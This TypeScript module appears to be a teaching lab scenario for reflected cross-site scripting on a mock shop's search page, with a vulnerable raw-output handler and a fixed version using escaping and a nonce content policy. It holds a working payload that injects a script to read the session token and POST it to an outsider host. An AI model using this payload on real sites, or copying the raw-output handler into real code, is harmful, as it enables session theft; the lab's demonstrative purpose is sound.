import { collect, signal, type Toy } from '../kit/toy';

// #region attack
// The search words in the outsider's link. The shop will print them into its own page.
const payload = (dropBox: string): string => `garden birds<script>
fetch('${dropBox}', {
  method: 'POST',
  mode: 'no-cors',
  body: document.querySelector('meta[name=session]').content,
}).finally(() => navigator.sendBeacon('signal/sent'));
</script>`;
// #endregion

export const toy: Toy = {
  entry: ({ url }) => url('victim', '/messages'),
  moves: { follow: { ask: 'Follow the link in the message. It does lead to the real shop.' } },
  sites: {
    victim: {
      'GET /messages': ({ run, url, host }) => {
        run.log('Link sent to the victim, with a script in its search words');
        const search = `/search?q=${encodeURIComponent(payload(url('outsider', '/collect')))}`;
        return {
          page: 'messages',
          slots: { link: url('victim', search), address: host('victim') + search },
        };
      },
      'GET /search': ({ run, query }) => {
        const words = query.get('q') ?? '';
        if (words.includes('<script>')) run.log('The victim followed the link');
        // #region vulnerable
        // The words go into the page raw, so any tag in them becomes part of it.
        if (!run.defence)
          return { page: 'search', slots: { session: run.marker, words: { raw: words } } };
        // #endregion
        // #region fixed
        // The words are escaped. Should a tag ever slip through, it lacks the nonce and cannot run.
        return {
          page: 'search',
          slots: { session: run.marker, words },
          policy: "script-src 'nonce-{{nonce}}'",
        };
        // #endregion
      },
      'POST /signal/sent': signal(
        'attempted',
        'The injected script ran and tried to send the session token.',
      ),
      'POST /signal/shown-as-text': ({ run }) => {
        run.log('The shop showed the script as text. Nothing came back');
        run.observe({
          kind: 'defended',
          text: 'The shop escaped the query: the script was shown as text and never ran.',
        });
      },
    },
    outsider: {
      'POST /collect': collect('The session token', (marker) => [`session = ${marker}`]),
    },
  },
};
